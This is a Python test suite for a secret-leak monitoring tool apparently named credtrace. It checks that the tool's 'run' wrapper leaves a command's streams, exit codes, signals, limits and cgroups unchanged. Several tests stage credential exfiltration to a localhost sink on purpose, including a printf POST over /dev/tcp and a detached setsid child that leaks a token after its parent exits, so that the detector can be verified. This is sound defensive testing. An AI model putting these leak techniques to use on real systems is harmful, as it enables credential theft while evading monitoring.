"""`run` leaves the command as it would have been, under either sensor."""
import os
import pwd
import re
import resource
import select
import signal
from pathlib import Path

from support import (PATIENCE, PROGRAM, Case, is_alive, needs_root, own_cgroup, remove_cgroup,
                     wait_for)


def run_cgroup_of(pid):
    return own_cgroup() / re.search("credtrace-run-.*", Path(f"/proc/{pid}/cgroup").read_text())[0]


class Transparency:
    def command(self, *args):
        return [PROGRAM, "run", "--sensor", self.sensor, *self.runtime, "--json", self.json, *args]

    def shell(self, script, *args, **options):
        return self.call(*self.command(*args, "--", "bash", "-c", script), **options)

    def start(self, script, *args):
        process = self.spawn(*self.command(*args, "--", "bash", "-c", script))
        return process, int(process.stdout.readline())

    def test_streams_and_status_pass_through(self):
        result = self.shell("tr a-z A-Z; echo oops >&2; exit 7", input="quiet\n", status=7)
        self.assertEqual(result.stdout, "QUIET\n")
        self.assertIn("oops\n", result.stderr)
        self.assertEqual(self.summary()["verdict"], "clean")

    def test_a_command_that_cannot_run_exits_as_in_a_shell(self):
        self.assertIn("not found", self.call(*self.command("no-such-command"), status=127).stderr)
        self.call(*self.command(self.write("plain", "true")), status=126)
        self.assertNotIn(self.token, self.call(*self.command(self.token), status=127).stderr)
        self.env["DB_PASSWORD"] = "horse-battery"
        error = self.call(*self.command("horse-battery"), status=127).stderr
        self.assertEqual(("horse" in error, "$DB_PASSWORD" in error), (False, True), error)

    def test_a_reader_sees_the_command_close_its_output(self):
        process, _ = self.start("echo $$; exec >&-; read -r")
        self.assertEqual(select.select([process.stdout], [], [], PATIENCE)[0], [process.stdout])
        self.assertEqual(process.communicate("\n", PATIENCE)[0], "")

    def test_a_named_secret_is_at_home_in_a_path_but_not_in_a_body(self):
        self.env["HOOK"] = self.env.pop("GITHUB_TOKEN")[4:]
        head = r"POST /%s HTTP/1.1\r\nContent-Length: 36\r\n\r\n%36s"
        for words, verdict in (("$HOOK done", "clean"), ("hook $HOOK", "alerts")):
            self.shell(f'printf "{head}" {words} >/dev/tcp/127.0.0.1/{self.sink.port}',
                       "--secret-env", "HOOK=127.0.0.1")
            self.assertEqual(self.summary()["verdict"], verdict)

    def test_a_named_secret_that_is_not_set_is_never_clean(self):
        self.env["MY_KEY"] = os.urandom(16).hex()
        result = self.shell("true", "--secret-env", "MY_KYE", "--secret-env", "ELSE=127.0.0.1")
        self.assertRegex(result.stderr, "MY_KYE.*not set.*MY_KEY\n.*ELSE.*not set\n")
        self.assertEqual(self.summary()["verdict"], "inconclusive")
        self.assertIn("MY_KYE", str(self.summary()))
        self.shell("LATER=$SRANDOM$SRANDOM sleep 0", "--secret-env", "LATER")
        self.assertEqual(self.summary()["verdict"], "clean")

    def test_inherited_state_is_unchanged(self):
        def be_unusual():
            signal.signal(signal.SIGCHLD, signal.SIG_IGN)
            signal.signal(signal.SIGHUP, signal.SIG_IGN)
            signal.pthread_sigmask(signal.SIG_BLOCK, [signal.SIGUSR1])
            resource.setrlimit(resource.RLIMIT_NOFILE, (200, 900))
            os.umask(0o027)
            os.nice(1)
            os.close(0)
        probe = ["/usr/bin/python3", "-IS", "-c", """if True:
            import os, re
            print(os.nice(0), os.path.exists("/proc/self/fd/0"), open("/proc/self/limits").read())
            status = open("/proc/self/status").read()
            print(re.findall("(?:SigBlk|SigIgn|Umask|Cap|NoNew).*", status))
            """]
        self.assertEqual(self.call(*self.command(*probe), preexec_fn=be_unusual).stdout,
                         self.call(*probe, preexec_fn=be_unusual).stdout)

    def test_signals_reach_the_command_and_its_death_is_shared(self):
        process, _ = self.start("trap 'echo got' USR1; echo $$; while :; do sleep 0.05; done")
        process.send_signal(signal.SIGUSR1)
        self.assertEqual(process.stdout.readline(), "got\n")
        process.terminate()
        self.assertEqual(process.wait(PATIENCE), -signal.SIGTERM)
        self.assertEqual(self.summary()["verdict"], "clean")

    def test_fail_on_goes_by_severity(self):
        self.shell("echo $GITHUB_TOKEN", "--fail-on", "high", status=123)
        self.shell("echo $GITHUB_TOKEN; exit 3", "--fail-on", "critical", status=3)

    def test_a_detached_child_stays_watched(self):
        leak = f"while kill -0 $0 2>&-; do sleep 0.05; done; {self.sink.leak()}"
        result = self.shell(f"setsid -f bash -c '{leak}' $$ <&- >&- 2>&-", "--linger", "1m")
        wait_for(lambda: self.sink.received == [self.token], "the leak to arrive")
        self.assertEqual([alert["rule"]["id"] for alert in self.alerts()],
                         ["secret-sent-elsewhere"])
        self.assertNotIn(self.token[4:], result.stderr + self.json.read_text())

    def test_a_process_substitution_is_no_part_of_the_command(self):
        self.call("bash", "-c", 'exec "$@" 2> >(cat >log)', "bash", *self.command("true"))
        self.assertEqual(self.summary()["verdict"], "clean")

    def test_the_status_stands_when_nobody_reads_our_text(self):
        reader, writer = os.pipe()
        os.close(reader)
        with open(writer, "w") as closed:
            self.shell("exit 3", stderr=closed, status=3)

    def test_a_daemon_outlives_the_watch_and_leaves_it_inconclusive(self):
        result = self.shell("sleep 100 <&- >/dev/null 2>&1 & echo $!", "--linger", "0",
                            "--fail-on", "inconclusive", status=123)
        self.addCleanup(os.kill, int(result.stdout), signal.SIGKILL)
        self.assertTrue(is_alive(int(result.stdout)))
        self.assertEqual(self.summary()["verdict"], "inconclusive")


class Preload(Transparency, Case):
    sensor = "preload"


@needs_root
class Ebpf(Transparency, Case):
    sensor = "ebpf"

    def test_the_command_has_a_cgroup_and_no_descriptor_of_ours(self):
        result = self.shell("grep ^0:: /proc/self/cgroup; ls /proc/$$/fd; true")
        path, *descriptors = result.stdout.split()
        self.assertEqual(descriptors, ["0", "1", "2"])
        self.assertRegex(path, "/credtrace-run-[^/]*$")
        self.assertFalse((own_cgroup() / Path(path).name).exists())

    def test_what_outlives_a_revoked_run_stays_cut_off(self):
        process, daemon = self.start("sleep 100 <&- >/dev/null 2>&1 & echo $!; read -r",
                                     "--linger", "0", "--sandbox", "job-17")
        cgroup = run_cgroup_of(daemon)
        self.addCleanup(remove_cgroup, cgroup)
        self.credtrace("revoke", *self.runtime, "job-17")
        self.assertIn("with no network", process.communicate("\n", PATIENCE)[1])
        self.assertEqual(run_cgroup_of(daemon), cgroup)

    def test_kill_9_leaves_the_command_running(self):
        process, command = self.start("echo $$; read -r; echo alive")
        self.addCleanup(remove_cgroup, run_cgroup_of(command))
        process.kill()
        self.assertEqual(process.communicate("\n", PATIENCE)[0], "alive\n")

    def test_a_later_run_removes_the_cgroup_of_a_killed_one_and_no_other(self):
        killed, command = self.start("echo $$; read -r")
        left = run_cgroup_of(command)
        self.addCleanup(remove_cgroup, left)
        killed.kill()
        self.shell("true")
        self.assertTrue(left.exists())
        killed.stdin.close()
        wait_for(lambda: "populated 0" in (left / "cgroup.events").read_text(), "its end")

        # This run's cgroup is empty too, and its pid means nothing in the later one's namespace.
        live, command = self.start("echo $$; read -r")
        kept = run_cgroup_of(command)
        (own_cgroup() / "cgroup.procs").write_text(str(command))
        # The killed run's analyser, or another test's sweep, may hold the lock for a moment.
        wait_for(lambda: not left.exists() or not self.shell("true"), "the cgroup's removal")
        self.call("unshare", "-pf", "--mount-proc", PROGRAM, "run", "--sensor", "preload", "true")
        self.assertTrue(kept.exists())
        live.communicate("\n", PATIENCE)

    def test_user(self):
        nobody = pwd.getpwnam("nobody")
        result = self.shell("id -u; id -G; echo $USER $HOME", "--user", "nobody")
        self.assertEqual(result.stdout.split(),
                         [str(nobody.pw_uid), str(nobody.pw_gid), "nobody", str(self.home)])

    def test_doctor_finds_both_sensors(self):
        self.assertRegex(self.credtrace("doctor").stdout,
                         r"ok +eBPF sensor\n.* hooks on functions.*\nok +preload sensor")
